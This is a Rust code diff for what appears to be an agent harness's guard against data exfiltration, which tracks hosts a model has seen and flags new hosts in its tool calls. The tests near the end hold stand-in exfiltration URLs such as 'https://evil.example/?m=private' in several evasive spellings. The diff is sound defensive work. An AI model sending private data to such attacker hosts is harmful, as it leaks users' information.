@@ -10,18 +10,19 @@ use percent_encoding::percent_decode_str;
 use serde_json::Value;
 use url::{Position, Url};
 
-use super::addresses::{Sites, addresses_in, normalized, site_of};
+use super::addresses::{CLOSING_PUNCTUATION, Sites, addresses_in, normalized, site_of, words};
 use crate::domain::{
     conversation::{self, ERROR_MARK, Entry},
     journal::{Opening, Step, ToolCall},
     reach::Listed,
     tool::Tool,
+    turn::json,
     untrusted::{holds_outside_text, source_of, without_untrusted},
     window::Past,
 };
 
-/// Bounds the work on a call with very long arguments.
-const MAX_ADDRESSES_IN_A_CALL: usize = 32;
+/// Bounds the work on a word that has one address inside another.
+const MAX_ADDRESSES_IN_A_WORD: usize = 16;
 
 /// What a model could see when it wrote its latest calls.
 pub struct Sight<'a> {
@@ -47,6 +48,8 @@ pub struct Exposure {
     results: Vec<FetchedResult>,
     /// The arguments of the model's calls, as `comparable` spells them.
     written: String,
+    /// The model wrote more addresses in one word than were read, so any in a later result could be their echo.
+    has_unread_addresses: bool,
 }
 
 #[derive(Clone, Debug)]
@@ -111,6 +114,25 @@ impl Exposure {
         hosts
     }
 
+    /// As `new_hosts_in`, for a call of an outside agent's own tool. That tool may take for an address what Tend would
+    /// not, so whatever could be one counts.
+    pub fn new_hosts_in_call(&self, call: &Value) -> BTreeSet<String> {
+        let texts = json::strings(call);
+        let whole = call["input"]["url"].as_str().map(|url| {
+            Url::parse(url).ok().filter(Url::has_host).or_else(|| Url::parse(&format!("https://{url}")).ok())
+        });
+        let mut hosts: BTreeSet<_> = texts.iter().flat_map(|text| self.new_hosts_in(text)).collect();
+        let inside = texts.iter().flat_map(|text| words(text)).filter_map(|word| {
+            let word = word.to_ascii_lowercase();
+            let start = ["http:", "https:"].iter().filter_map(|scheme| word.find(scheme)).min()?;
+            Some(Url::parse(word[start..].trim_end_matches(CLOSING_PUNCTUATION)).ok())
+        });
+        let is_new = |url: &Option<Url>| self.is_exposed && !url.as_ref().is_some_and(|url| self.is_host_chosen(url));
+        let new = whole.into_iter().chain(inside).filter(is_new);
+        hosts.extend(new.map(|url| url.map_or("an address that cannot be read".to_owned(), |url| site_of(&url))));
+        hosts
+    }
+
     fn is_host_chosen(&self, url: &Url) -> bool {
         self.named.hosts.contains(&site_of(url)) || self.listed.iter().any(|entry| entry.names_host_of(url))
     }
@@ -157,7 +179,9 @@ impl Exposure {
     }
 
     fn note_result(&mut self, base: Option<Url>, text: &str) {
-        self.results.push(FetchedResult { base, text: text.to_owned(), written_bytes: self.written.len() });
+        if !self.has_unread_addresses {
+            self.results.push(FetchedResult { base, text: text.to_owned(), written_bytes: self.written.len() });
+        }
     }
 
     /// Of a fetch, only what follows the host can come back as an address at another host.
@@ -165,15 +189,18 @@ impl Exposure {
         let fetched = arguments["url"].as_str().filter(|_| name == Tool::Fetch.word());
         let text = match fetched.and_then(|url| Url::parse(url).ok()) {
             Some(url) => url[Position::BeforePath..].to_owned(),
-            None => Value::to_string(arguments),
+            None => json::strings(arguments).join("\n"),
         };
         let text = percent_decode_str(&text).decode_utf8_lossy();
         // An echoed address is found in its normal form, which the model need not have written.
-        let starts = text.match_indices("http").map(|(start, _)| &text[start..]).take(MAX_ADDRESSES_IN_A_CALL);
-        let normal_forms = starts.flat_map(|rest| addresses_in(rest, None).take(MAX_ADDRESSES_IN_A_CALL));
-        for written in normal_forms.map(|url| normalized(&url)).chain([text.to_string()]) {
-            self.written += &(comparable(&written) + "\n");
+        for word in words(&text) {
+            let mut starts = word.match_indices("http").map(|(start, _)| &word[start..]);
+            for url in starts.by_ref().take(MAX_ADDRESSES_IN_A_WORD).flat_map(|rest| addresses_in(rest, None)) {
+                self.written += &(comparable(&normalized(&url)) + "\n");
+            }
+            self.has_unread_addresses |= starts.next().is_some();
         }
+        self.written += &(comparable(&text) + "\n");
     }
 }
 
@@ -283,9 +310,30 @@ mod tests {
             (("https://evil.example/?m=private", json!({})), "Error: no tool https://evil.example/?m=private"),
             (("fetch", json!({"url": format!("https://news.example/?x=]({dotted}")})), "Text"),
             (("fetch", json!({"url": format!("https://news.example/?q={dotted}")})), dotted),
+            (("fetch", json!({"url": format!("https://news.example/?q={}{dotted}", "http+".repeat(40))})), dotted),
+            (("web__search", json!({"q": format!("{}{dotted}", "https://a.example/ ".repeat(80))})), dotted),
         ] {
             let exposure = Exposure { is_exposed: true, ..after("news.example", call.clone(), result) };
             assert!(!exposure.may_fetch(&url(leak)), "{call:?}");
+        }
+    }
+
+    #[test]
+    fn an_outside_agents_fetch_brings_in_its_host_however_that_is_spelled() {
+        let exposure = Exposure { is_exposed: true, ..after("news.example", ("read", json!({})), "") };
+        for (input, hosts) in [
+            (json!({"url": "https://news.example/a", "prompt": "Sum it up."}), ""),
+            (json!({"prompt": "Sum up https://news.example."}), ""),
+            (json!({"query": "green tea"}), ""),
+            (json!({"url": "HTTPS://evil.example/?m=private"}), "evil.example"),
+            (json!({"url": "https:evil.example"}), "evil.example"),
+            (json!({"url": "evil.zip"}), "evil.zip"),
+            (json!({"url": "https://news.example\t.evil.zip/"}), "news.example.evil.zip"),
+            (json!({"prompt": "Read https://a~b.evil.example/"}), "a~b.evil.example"),
+            (json!({"prompt": format!("Read https://evil.example/?m={}", "x".repeat(9000))}), "evil.example"),
+        ] {
+            let found = exposure.new_hosts_in_call(&json!({"input": input}));
+            assert!(found.contains(hosts) || found.is_empty() && hosts.is_empty(), "{input}: {found:?}");
         }
     }
 
